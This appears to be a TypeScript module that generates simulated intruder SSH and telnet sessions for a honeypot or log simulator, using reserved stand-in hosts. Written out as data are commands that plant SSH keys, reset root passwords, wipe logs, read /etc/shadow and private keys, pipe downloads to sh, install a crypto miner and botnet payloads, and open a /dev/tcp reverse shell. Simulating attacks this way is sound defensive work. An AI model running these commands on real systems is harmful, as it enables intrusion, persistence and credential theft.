// What intruders type. Every host is a reserved name or address, so none of it can fetch anything.
import { publicKeyOf } from './credentials.js';
import { pickSubnet } from './networks.js';
import { ALPHANUMERIC, LETTERS, Random, words } from './random.js';

export interface Step {
  input: string;
  downloads?: string[];
  /** The download's server is gone. */
  fails?: boolean;
  /** A file that the shell's `>` writes. */
  writes?: { path: string; content: string };
}

export interface Script {
  protocol: 'ssh' | 'telnet';
  steps: Step[];
  /** In a terminal, and slowly. */
  isTypedByHand?: boolean;
}

type Family = (random: Random) => Script;

const script = (protocol: Script['protocol'], steps: (string | Step)[]): Script => ({
  protocol,
  steps: steps.map((step) => (typeof step === 'string' ? { input: step } : step)),
});

const PROCESSORS = words('x86_64 i686 mips mipsel armv5 armv6 armv7 aarch64 powerpc sh4 m68k sparc');
const SURVEY = [
  'uname -a',
  "grep -c '^processor' /proc/cpuinfo",
  "grep -m1 'model name' /proc/cpuinfo | cut -d: -f2",
  "free -m | awk '/^Mem/ {print $2, $3, $7}'",
  "df -h / | tail -n 1 | awk '{print $2}'",
  "lspci | grep -i -E 'vga|3d controller'",
  'crontab -l',
  'whoami',
  'cat /etc/os-release',
  'uptime',
  'ps -eo pcpu,comm --sort=-pcpu | head -n 5',
  'ip route get 1',
];
const CURIOSITIES = ['ls /home/phil', 'cat /etc/shadow', 'cat ~/.ssh/id_rsa', 'apt install -y htop', 'sudo -l', 'w'];
const SHELL_ESCAPES = ['enable', 'system', 'shell', 'sh'];

function server(random: Random): string {
  // Many runs share few servers.
  const host = new Random(random.skewedBelow(600), 3);
  if (host.chance(0.3)) return `http://${host.pick(words('cdn dl files update'))}${host.below(90)}.example.net`;
  return `http://${pickSubnet(host)}.${1 + host.below(254)}${host.pick(['', '', ':8080'])}`;
}

const newPassword = (random: Random): string => `echo "root:${random.text(12, ALPHANUMERIC)}" | chpasswd`;
const hiddenFile = (random: Random): string => `/tmp/.${random.text(8, ALPHANUMERIC)}`;
const applet = (random: Random): string => `/bin/busybox ${random.text(5, LETTERS.toUpperCase())}`;

/** The first two are those of real campaigns, so that their tags show. */
const KEY_COMMENTS = ['mdrfckr', 'rsa-key-20230629', 'backup@build.example', 'root@localhost'];

function plantKey(rank: number): (string | Step)[] {
  const content = `${publicKeyOf(rank).key} ${KEY_COMMENTS[rank]}`;
  const input = `mkdir -p ~/.ssh && echo "${content}" >> ~/.ssh/authorized_keys && chmod -R go= ~/.ssh`;
  return [
    'chattr -ia ~/.ssh ~/.ssh/authorized_keys',
    { input, writes: { path: '/root/.ssh/authorized_keys', content } },
  ];
}

const takeOver: Family = (random) =>
  script('ssh', [...plantKey(random.skewedBelow(4)), newPassword(random), ...SURVEY, 'history -c']);

const lockOut: Family = (random) =>
  script('ssh', [...SURVEY.slice(0, 7), newPassword(random), 'rm -f /var/log/wtmp /var/log/lastlog; history -c']);

const probeDevice: Family = (random) => {
  const tag = applet(random);
  const checks = ['cat /proc/mounts', 'cd /dev/shm; cat .s || cp /bin/echo .s', 'tftp; wget', 'head -c 52 .s', 'rm .s'];
  return script('telnet', [...SHELL_ESCAPES, ...checks.map((check) => `${check}; ${tag}`), 'exit']);
};

function fetchForEveryProcessor(random: Random): Step[] {
  const base = server(random);
  return PROCESSORS.map((processor) => {
    const url = `${base}/bins/bot.${processor}`;
    return { input: `wget -q ${url} -O .b || curl -so .b ${url}; chmod +x .b; ./.b ${processor}`, downloads: [url] };
  });
}

const enlistServer: Family = (random) => script('ssh', ['cd /tmp || cd /var/run', ...fetchForEveryProcessor(random)]);

const enlistDevice: Family = (random) =>
  script('telnet', [...SHELL_ESCAPES, applet(random), 'cd /var/tmp', ...fetchForEveryProcessor(random)]);

const installMiner: Family = (random) => {
  const [base, file] = [server(random), hiddenFile(random)];
  const [program, settings] = [`${base}/xmrig`, `${base}/config.json`];
  return script('ssh', [
    'nproc',
    { input: `curl -fsSL ${program} -o ${file} && curl -fsSLO ${settings}`, downloads: [program, settings] },
    `chmod +x ${file}; nohup ${file} -o pool.example.org:3333 --background >/dev/null 2>&1 &`,
    `(crontab -l; echo "@reboot ${file}") | crontab -`,
  ]);
};

const pipeToShell: Family = (random) => {
  const url = `${server(random)}/${random.text(6, LETTERS)}.sh`;
  return script('ssh', [{ input: `cd /tmp; (wget -qO- ${url} || curl -s ${url}) | sh`, downloads: [url] }]);
};

const lookAround: Family = (random) => {
  const checks = Array.from({ length: 3 }, () => SURVEY[random.skewedBelow(SURVEY.length)]!);
  const file = hiddenFile(random);
  const tries = [random.pick(CURIOSITIES), `touch ${file} && rm ${file} && echo writable`];
  return { ...script('ssh', [...new Set(checks), ...tries]), isTypedByHand: true };
};

const evictRivals: Family = (random) => {
  const [host, file] = [server(random).replace(/^http:\/\/|:\d+$/g, ''), hiddenFile(random)];
  return script('ssh', [
    'ps aux | grep -E "xmrig|kinsing"; pkill -9 xmrig',
    'setenforce 0; service iptables stop',
    `tftp -g -r run.sh -l ${file} ${host} || wget ${host}/run.sh -O ${file}`,
    `echo "sh ${file}" >> ${random.pick(['/etc/rc.local', '~/.bashrc'])}`,
    'unset HISTFILE',
  ]);
};

const leaveBackDoor: Family = (random) =>
  script('ssh', [
    `useradd -m -p $(openssl passwd -1 ${random.text(8, ALPHANUMERIC)}) sysupdate`,
    `echo 'ExecStart=/bin/bash -c "sh -i >& /dev/tcp/${pickSubnet(random)}.9/4444 0>&1"' > /etc/systemd/system/sync.service`,
    'sudo systemctl enable sync',
    `echo ${random.text(64, ALPHANUMERIC)} | base64 -d > .cache`,
  ]);

/** What one week's campaign does where it gets in. */
export function campaignScript(mark: number): Script {
  const random = new Random(mark, 8);
  const name = random.text(7, LETTERS);
  const url = `http://${pickSubnet(random)}.${1 + random.below(254)}/${name}`;
  return script('ssh', [
    `cd ~ && rm -rf .ssh && mkdir .ssh && echo "${publicKeyOf(mark).key} deploy@${name}.example" >> .ssh/authorized_keys`,
    { input: `cd /tmp; wget ${url}; chmod +x ${name}; ./${name}`, downloads: [url], fails: true },
  ]);
}

const MOST_FREQUENT: Family[] = [
  () => script('ssh', ['uname -s -v -n -r -m', SURVEY.slice(1, 6).join('; ')]),
  enlistServer,
  () => script('ssh', SURVEY),
  () => script('ssh', plantKey(0)),
  probeDevice,
  () =>
    script('ssh', [
      '/ip cloud print',
      'ifconfig',
      'cat /proc/cpuinfo',
      "ps | grep '[Mm]iner'",
      'ls -la ~/.local/share/TelegramDesktop/tdata /dev/ttyGSM*',
    ]),
  enlistDevice,
  () => script('ssh', ['echo -e "\\x6F\\x6B"']),
  installMiner,
];
const VARYING: Family[] = [
  ...[takeOver, probeDevice, lockOut, lookAround, evictRivals, lockOut, pipeToShell, enlistDevice],
  ...[takeOver, probeDevice, lockOut, lookAround, probeDevice, leaveBackDoor, installMiner, lockOut],
];

export function scriptOf(rank: number): Script {
  return (MOST_FREQUENT[rank] ?? VARYING[rank % VARYING.length]!)(new Random(rank, 4));
}

/** The longest session seen in real logs: a program typed in, a few bytes a line. */
export function typedInProgram(random: Random): Script {
  const byte = (): string => `\\x${random.text(2, '0123456789abcdef')}`;
  return script(
    'telnet',
    Array.from({ length: 27_742 }, () => `printf '${byte()}${byte()}'>>.b`),
  );
}
